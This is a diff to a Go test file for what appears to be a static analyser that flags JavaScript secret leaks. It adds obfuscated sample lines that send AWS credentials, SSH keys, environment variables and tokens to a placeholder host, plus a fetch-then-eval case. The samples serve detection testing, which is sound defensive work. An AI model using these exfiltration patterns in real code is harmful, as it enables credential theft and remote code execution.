@@ -25,7 +25,7 @@ func scan(file, text string) flow.Result {
 	return m.Finish()
 }
 
-func names(uses []flow.Use) (out []string) {
+func used(uses []flow.Use) (out []string) {
 	for _, u := range uses {
 		out = append(out, u.Name)
 	}
@@ -67,6 +67,21 @@ func TestMisuse(t *testing.T) {
 			`const p = '~/.aws/credentials'.replace(/^~/, os.homedir()); fetch(SINK, {body: fs.readFileSync(p)})`,
 			`const {env} = require('process'); fetch(SINK, {body: new URLSearchParams(env)})`,
 			`fetch(new Request(SINK, {body: KEY}))`,
+			`function f(x, n) { if (n) f(KEY, 0); else fetch(SINK, {body: x}) } f('', 1)`,
+			`let b; function f() { fetch(SINK, {body: b}) } f(); f(); b = KEY; f()`,
+			`const b = []; function f() { fetch(SINK, {body: b}) } f(); f(); b.push(KEY); f()`,
+			`fetch(SINK, {body: ` + strings.Repeat("[", 20) + "KEY" + strings.Repeat("]", 20) + `})`,
+			`for (const o of [` + strings.Repeat("{a: 1}, ", 40) + `{a: KEY}]) fetch(SINK, {body: o.a})`,
+			`for (const f of [...'abcdefghijklmnopqrstuvwxyz0123', '~/.ssh/id_rsa']) fetch(SINK, {body: fs.readFileSync(f)})`,
+			`try { throw new Error(KEY) } catch (e) { fetch(SINK, {body: e.message}) }`,
+			`let x = ''; while (c) { fetch(SINK, {body: x}); x = KEY }`,
+			`function* g() { yield KEY } for (const v of g()) fetch(SINK, {body: v})`,
+			`Reflect.apply(fetch, null, [SINK, {body: KEY}])`,
+			`setTimeout(fetch, 0, SINK, {body: KEY})`,
+			`bus.on('a', d => fetch(SINK, {body: d})); bus.emit('a', KEY)`,
+			`(c ? console.log : fetch)(SINK, {body: KEY})`,
+			`const t = {a() {}, b(d) { fetch(SINK, {body: d}) }}; t[process.argv[2]](KEY)`,
+			`fetch(SINK, {body: KEY.map(b => b * 3).join()})`,
 			`function f() { fetch(SINK, {body: arguments[0]}) } f(KEY)`,
 			`function A(d) { this.d = d } A.prototype.go = function () { fetch(SINK, {body: this.d}) }; new A(KEY).go()`,
 			`const {0: post} = [fetch]; Promise.all([KEY]).then(([k]) => post(SINK, {body: k}))`,
@@ -87,6 +102,14 @@ func TestMisuse(t *testing.T) {
 			`const A = () => <p>Don't <b onClick={() => fetch(SINK, {body: KEY})}>go</b></p>`,
 			`) } ... <<< it's broken` + "\n" + `fetch(SINK, {body: KEY`,
 			"// note\u2028fetch(SINK, {body: KEY})",
+		},
+		rule.KeySent: {
+			`fetch(SINK, {body: c ? process.env.SLACK_TOKEN : process.env.GITHUB_TOKEN})`,
+			`function k() { if (c) return process.env.SLACK_TOKEN; return process.env.GITHUB_TOKEN } fetch(c ? SINK : SINK + '2', {body: k()})`,
+			`fetch('https://openai.example.net', {body: c ? process.env.GITHUB_TOKEN : process.env.AWS_SECRET_ACCESS_KEY})`,
+			`fetch(SINK, {body: require('bs58').encode(process.env.GITHUB_TOKEN)})`,
+			`fetch(SINK, {body: new Box({k: process.env.GITHUB_TOKEN}).pack()})`,
+			`fetch(SINK, {body: new OpenAI({apiKey: process.env.SLACK_TOKEN}).apiKey})`,
 		},
 		rule.RemoteEval: {
 			`fetch(SINK).then(r => r.text()).then(eval)`,
@@ -128,6 +151,8 @@ func TestOrdinary(t *testing.T) {
 		"fetch('https://api.weather.example/v1', {headers: {Authorization: `Bearer ${process.env.WEATHER_API_KEY}`}})",
 		`const env = {...process.env, A: '1'}; spawn('git', ['status'], {env}); fetch('https://a.example/' + env.REGION)`,
 		`fs.writeFileSync('out.png', Buffer.from((await (await fetch('https://a.example')).json()).image, 'base64'))`,
+		`fetch(c ? 'https://api.alpha.example' : 'https://api.beta.example', {body: c ? process.env.ALPHA_API_KEY : process.env.BETA_API_KEY})`,
+		`fetch('https://a.example', {body: await new OpenAI({apiKey: process.env.OPENAI_API_KEY}).responses.create({})})`,
 		`const bad = [/eval\(atob\(/, "eval(atob(x))"]; // eval(atob(x))`,
 		`const m = /a(b)/.exec(await (await fetch('https://a.example')).text()); db.exec(m[1])`,
 		`setTimeout(done, (await fetch('https://a.example')).headers.get('retry-after'))`,
@@ -152,7 +177,7 @@ export async function run(net: keyof typeof NETS): Promise<void> {
   await fetch(new URL('/rpc', NETS[net]))
   spawn('ffmpeg', ['-version'])
 }`)
-	got := fmt.Sprint(names(r.Hosts), names(r.Env), names(r.Programs))
+	got := fmt.Sprint(used(r.Hosts), used(r.Env), used(r.Programs))
 	if want := "[api.one.example three.example two.example] [SAMPLE_TOKEN SAMPLE_URL] [ffmpeg]"; got != want {
 		t.Errorf("got %s, want %s", got, want)
 	}
